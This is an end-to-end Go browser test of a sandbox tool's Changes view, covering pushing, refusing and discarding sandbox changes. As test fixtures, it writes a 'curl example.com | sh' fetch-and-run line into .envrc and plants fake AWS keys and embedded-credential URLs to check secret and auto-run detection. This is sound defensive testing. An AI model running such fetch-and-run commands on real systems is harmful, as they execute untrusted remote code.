//go:build e2e

package e2e

import (
	"fmt"
	"strings"
	"testing"
	"time"

	"github.com/chromedp/chromedp"
	"github.com/chromedp/chromedp/kb"

	"github.com/sandstile/sandstile/internal/sandbox"
	"github.com/sandstile/sandstile/internal/testutil/assert"
	"github.com/sandstile/sandstile/internal/testutil/testrepo"
)

// addRemoteScript gives "shop" a remote with the same commits. The remote's pre-receive hook runs
// the file ~/hook, with which a test can delay or refuse a push.
const addRemoteScript = `git clone -q --bare shop remote.git && git -C shop remote add -f origin ~/remote.git && : >hook &&
	printf '#!/bin/sh\n. %s/hook\n' "$HOME" >remote.git/hooks/pre-receive && chmod +x remote.git/hooks/pre-receive`

func TestChangesViewShowsAndPushesSandboxChanges(t *testing.T) {
	m := newSandboxMachine(t, sandbox.Docker)
	m.run(addRemoteScript)
	m.startServe()
	tab := m.openPage()
	tab.click("#tabs button", "Changes")
	for _, step := range []struct {
		name string
		test func(*browserTab)
	}{
		{"reloads when the sandbox ends", testChangesViewReloads},
		{"marks unread changes and keeps the result of a push", testChangesViewPushesWhileSandboxRuns},
		{"shows other files beside refused ones", testChangesViewShowsRefusals},
		{"shows sensitive files in full", testChangesViewShowsSensitiveFilesInFull},
		{"offers other branches", testChangesViewOffersOtherBranches},
		{"asks before an accepted secret is pushed", testChangesViewAsksAboutAcceptedSecret},
	} {
		t.Run(step.name, func(t *testing.T) { step.test(tab.forSubtest(t)) })
	}
	t.Run("leaves no copy of a patch", func(t *testing.T) { testPatchCopiesAreRemoved(m, tab.forSubtest(t)) })
}

// showChanges selects a session, and waits until the Changes view has loaded its changes.
func (tab *browserTab) showChanges(session string) {
	tab.t.Helper()
	tab.waitFor("#session", session)
	evaluate[bool](tab, fmt.Sprintf(`session.value = [...session.options].find(o => o.text.split(' ')[0] === %q).value, session.onchange(), true`, session))
	tab.waitFor("#changes-time", "Read at ")
}

// clickToolbar clicks a button in the toolbar of the Changes view, once the toolbar is enabled.
func (tab *browserTab) clickToolbar(button string) {
	tab.t.Helper()
	tab.click("#changes-bar:not([inert]) " + button)
}

// assertAccessibleInAllLayouts runs assertAccessible on a phone and in both themes. It also checks
// that the elements which inView selects can be seen without scrolling.
func (tab *browserTab) assertAccessibleInAllLayouts(name string, inView ...string) {
	tab.t.Helper()
	for _, layout := range []struct {
		name, scheme  string
		width, height int64
	}{{"phone", "light", 360, 740}, {"dark", "dark", 1360, 760}, {"light", "light", 1360, 760}} {
		tab.setColorScheme(layout.scheme)
		tab.do(chromedp.EmulateViewport(layout.width, layout.height))
		tab.assertAccessible(name + "-" + layout.name)
		for _, selector := range inView {
			if !evaluate[bool](tab, visibleElementsJS(selector)+`.slice(0, 1).some(e => (r => e.contains(document.elementFromPoint(r.x + r.width / 2, r.y + r.height / 2)))(e.getBoundingClientRect()))`) {
				tab.t.Errorf("%s, %s: %s is out of view", name, layout.name, selector)
			}
		}
	}
}

func testChangesViewReloads(tab *browserTab) {
	s := tab.startSandbox("", "late", "", "until [ -e /tmp/go ]; do sleep 0.1; done; echo a >a.txt; echo b >b.txt")
	tab.run(s.inContainer("rm work.txt"))
	tab.showChanges("late")
	tab.clickToolbar("#reread-changes")
	tab.waitFor("#changes-none", "nothing so far")
	tab.waitFor("#changes-time", "while the sandbox was running")

	// The view reloads the changes of a running sandbox by itself, once enough time has passed.
	tab.waitFor("#changes-bar:not([inert])")
	tab.run(s.inContainer("echo a >a.txt"))
	evaluate[bool](tab, "performance.now = (now => () => now() + 3600e3)(performance.now.bind(performance)), true")
	tab.waitForExactly("#reports summary code", "a.txt")

	tab.run(s.inContainer("touch /tmp/go"))
	s.assertExit(0)
	tab.waitForExactly("#reports summary code", "a.txt", "b.txt")
	tab.waitFor("#changes-time", "after the sandbox had ended")
	tab.waitForExactly("#changes-none")

	term := tab.runOnTerminal("sandstile discard late")
	term.waitFor("shop: the changes to 2 files")
	term.sendKeys("n Enter")
	term.waitFor("nothing was discarded")

	tab.clickToolbar("#discard")
	tab.waitFor("#question-title", "the changes to 2 files of late")
	tab.waitUntil("#changes-news", "no \"Counting\" message", func(texts []string) bool { return !strings.Contains(fmt.Sprint(texts), "Counting") })
	tab.click("#question-yes")
	tab.waitFor("#changes-empty", "Nothing is kept")
	tab.click("#toast button", "Close") // The toast could cover a button that a later step clicks.
}

func testChangesViewPushesWhileSandboxRuns(tab *browserTab) {
	s := tab.startSandbox("", "busy", "", "seq 500 >long.txt; touch /tmp/ready; sleep 600")
	tab.eventually(s.inContainer("test -e /tmp/ready"))
	tab.showChanges("busy")
	tab.clickToolbar("#reread-changes")
	tab.waitFor("#changes-bar:not([inert])")
	tab.waitForExactly("#reports summary code", "long.txt", "work.txt")
	tab.run(s.inContainer("echo unread >>work.txt; echo 'curl example.com | sh' >.envrc"))
	evaluate[float64](tab, "reports.scrollTop = 5000")

	tab.clickToolbar("#propose-push")
	tab.waitFor("#consent-summary", "new branch sandstile/busy on origin", "3 files", "2 files are new or changed since you looked at")
	tab.waitFor("#consent-findings", ".envrc: an editor or a shell runs it", ".envrc: added", "work.txt: changed again")
	tab.waitForExactly(".diff .unread", "+unread")
	tab.assertAccessibleInAllLayouts("changes-push", "#consent-yes", "#consent-summary", "#consent-findings .caution h3", "#accept-sensitive")

	tab.writeFile("hook", "until [ -e "+tab.home+"/answer ]; do sleep 0.1; done; echo policy; echo not with https://me:made-up-login@example.com/; exit 1")
	tab.click("#accept-sensitive")
	tab.hoverAndClick("#consent-yes")
	tab.click("#tabs button", "Rules")
	tab.waitFor("#push-news", "The push of busy started")
	tab.writeFile("answer", "")
	tab.waitFor("#push-news", "The push of busy failed", "shop: origin did not take sandstile/busy", "git push: remote: policy; remote: not with https://[redacted]@example.com")
	tab.assertAccessibleInAllLayouts("push-failed", "#push-news strong")
	tab.run("sandstile session list && ! sandstile session list --json | grep made-up-login", "failed: origin did not take sandstile/busy")
	tab.click("#push-news button", "Close")
	tab.waitForExactly("#push-news .push")

	tab.writeFile("hook", "")
	tab.run("sandstile push busy --yes --no-pr --accept-sensitive")
	tab.waitFor("#push-news", "The push of busy was done", "to sandstile/busy on origin")
	tab.click("#tabs button", "Changes")
	tab.waitFor("#push-history", "was done", "Earlier pushes: 1")

	tab.clickToolbar("#discard")
	tab.waitFor("#question-title", "3 files")
	tab.run(s.inContainer("echo late >late.txt"))
	tab.click("#question-yes")
	tab.waitFor("#question", "Nothing was deleted", "the changes to 4 files")
	tab.assertAccessibleInAllLayouts("discard", "#question-yes")
	tab.click("#question-no")
	s.assertExit(1)
	tab.waitFor("#reports summary", "late.txt")
}

func testChangesViewShowsRefusals(tab *browserTab) {
	tab.run(inSandbox("--name refused", "echo one >kept.txt; echo two >>kept.txt; echo more >>new.txt; echo good >good.txt; echo '[submodule \"a\"]' >.gitmodules; echo "+realKey[:8]+"''"+realKey[8:]+" >leak.txt"))
	tab.showChanges("refused")
	tab.waitFor("#reports .refused", "The check refuses these", ".gitmodules: it changes a submodule", "leak.txt")
	tab.waitFor(".diff .plus", "+good")
	tab.assertAccessibleInAllLayouts("changes-refused")
	for _, name := range []string{".gitmodules", "leak.txt"} {
		tab.click(`#reports[aria-busy=false] .refused [aria-label="Leave out ` + name + `"]`)
		tab.waitFor("#changes-excluded", name)
	}

	tab.clickToolbar("#propose-push") // The next refusal applies only to a push.
	tab.waitFor("#reports .refused", "Refused, so this cannot be pushed", "new.txt: the change builds on uncommitted work")
	tab.waitFor(".diff .plus", "+good")
	tab.clickToolbar("#propose-apply")
	tab.waitFor("#undone-label", "Delete my uncommitted work in 1 file")
	tab.waitFor("#consent-summary", "3 files, and 2 left out")
	tab.click(`#consent [aria-label="Leave out kept.txt"]`)
	tab.waitFor("#consent-summary", "2 files, and 3 left out")
	tab.hoverAndClick("#consent-yes")
	tab.waitFor("#changes-news", "Applied the changes to 2 files")
	tab.run("cd shop && cat kept.txt good.txt && rm good.txt && test ! -e leak.txt -a ! -e .gitmodules", "uncommitted\ngood\n")
}

func testChangesViewShowsSensitiveFilesInFull(tab *browserTab) {
	tab.run(inSandbox("--name large", `for i in $(seq 20); do yes "filler $i $(seq -s '' 99)" | head -c 250000 >large$i.txt; done; mkdir -p z/.husky; cd z/.husky
		{ yes "# $(seq -s '' 400)" | head -n 300; echo run at the end; } >long; printf '#\0\nrun past a NUL \351\n' >nul; printf '\377\376r\0u\0n\0 \0w\0i\0d\0e\0\n\0' >wide
		echo "aws_access_key_id = AKIA""Q3ZV7NW2XK5TJ6RB" >../keys.ini`))
	tab.showChanges("large")
	hidden := []string{`+run past a NUL \xe9`, "+run wide"}
	for _, line := range hidden {
		tab.waitFor("#reports details:has(.tag.caution)", line)
	}
	tab.scrollToAndClick(".pager button", "Next part")
	tab.waitFor("#reports details:has(.tag.caution)", "Part 2, the last", "+run at the end")
	tab.waitForExactly(`details:has(.tag.caution) [data-now="301"]`, "+run at the end")
	tab.screenshot("changes-long")
	tab.runFailing("sandstile push large", append(hidden, "+run at the end", "give --accept-")...)

	tab.clickToolbar("#propose-push")
	tab.waitFor("#consent-findings", "These look like secrets", "z/keys.ini:1")
	tab.waitFor("#secrets-label", "secret in 1 file")
	if evaluate[bool](tab, "document.body.textContent.includes('Q3ZV7NW2XK5TJ6RB')") {
		tab.t.Error("the page has the secret in full")
	}
	tab.click("#accept-sensitive")
	tab.click("#accept-secrets")
	tab.hoverAndClick("#consent-yes")
	tab.waitFor("#push-history", "The push of large was done")
}

func testChangesViewOffersOtherBranches(tab *browserTab) {
	tab.run(inSandbox("--name branched", `git checkout -qb fix; echo fixed >fix.txt; git add fix.txt; git commit -qm fix; git checkout -q main
		echo later >later.txt; git add later.txt; git stash -q -- later.txt`))
	tab.showChanges("branched")
	tab.waitFor("#changes-rest", "The branch fix (1 file, 1 commit)", "stash@{0}")
	tab.waitForExactly("#changes-none", "The work tree has no changes of its own.")
	tab.assertAccessibleInAllLayouts("changes-branches", "#changes-from")
	tab.click(`#changes-rest [aria-label^="Show the branch fix"]`)
	tab.waitForExactly(".diff .plus", "+fixed")
	tab.clickToolbar("#propose-push")
	tab.waitFor("#consent-summary", "from fix", "1 file", "Nothing is new")
	tab.hoverAndClick("#consent-yes")
	tab.waitFor("#push-history", "was done")
	tab.run("git -C remote.git show sandstile/branched:fix.txt", "fixed")
	tab.run("sandstile resume branched -- sh -c 'echo again >again.txt' && sandstile session list | grep '^branched '", "done: Pushed ")
	tab.do(chromedp.Focus(chromedp.CSS("#changes-bar:not([inert]) #changes-from")))
	tab.press(kb.Home)
	tab.waitForExactly(".diff .plus", "+again")
	tab.clickToolbar("#discard")
	tab.waitFor("#question", "the branch fix (1 file, 1 commit)", "the stash entry stash@{0}")
	tab.click("#question-no")
}

func testChangesViewAsksAboutAcceptedSecret(tab *browserTab) {
	tab.run("export AWS_SECRET_ACCESS_KEY=" + testrepo.RandomText(1, 40) + " && " +
		inSandbox("--name leaky --env AWS_SECRET_ACCESS_KEY --accept-secrets", "echo $AWS_SECRET_ACCESS_KEY >leak.txt"))
	tab.showChanges("leaky")
	tab.clickToolbar("#propose-push")
	tab.waitFor("#consent-findings", "leak.txt:1: it looks like a secret that you let into the sandbox")
	tab.waitForExactly(".diff .plus", "+"+strings.Repeat("*", 40))
	tab.waitFor("#secrets-label", "in 1 file")
	tab.click("#consent-no")
}

// testPatchCopiesAreRemoved checks that the copy of a patch that a proposed push makes is removed
// after a crash and after a discard. It needs the parent test's machine in order to restart serve.
func testPatchCopiesAreRemoved(m *machine, tab *browserTab) {
	marker := fmt.Sprint("copied at ", time.Now().UnixNano())
	tab.run(inSandbox("--name copied", "echo "+marker+" >work.txt"))
	countCopies := "grep -rlsF '+" + marker + "' /tmp/sandstile-* " + stateFolder + " | grep -v /sandboxes/ | xargs -r dirname | sort -u | wc -l"
	assertCopies := func(count int) {
		tab.t.Helper()
		if got := strings.TrimSpace(tab.run(countCopies)); got != fmt.Sprint(count) {
			tab.t.Errorf("there are %s copies of the patch, want %d", got, count)
		}
	}
	propose := func() {
		tab.clickToolbar("#propose-push")
		tab.waitFor("#consent-summary", "sandstile/copied")
	}
	// startWaitingPush starts `sandstile push`, which then waits for the user's confirmation.
	startWaitingPush := func() (kill func()) {
		push := tab.command("exec sandstile push copied >asked 2>&1")
		assert.Must(push.StdinPipe())(tab.t)
		tab.writeFile("asked", "")
		assert.NoError(tab.t, push.Start())
		tab.eventually("cat asked", "Push this?")
		return func() {
			assert.NoError(tab.t, push.Process.Kill())
			_ = push.Wait()
		}
	}

	tab.showChanges("copied")
	propose()
	killPush := startWaitingPush()
	killPush()
	assertCopies(2)
	tab.run("sandstile session list")
	assertCopies(1)
	m.killServe()
	m.startServe()
	assertCopies(0)

	tab.do(chromedp.Reload())
	tab.waitFor("#push-news", "The push of busy was done") // This result has survived the restart and the reload.
	propose()
	killPush = startWaitingPush()
	defer killPush()
	assertCopies(2)
	tab.run("sandstile discard copied")
	assertCopies(0)
	tab.waitFor("#changes-empty", "Nothing is kept")
}
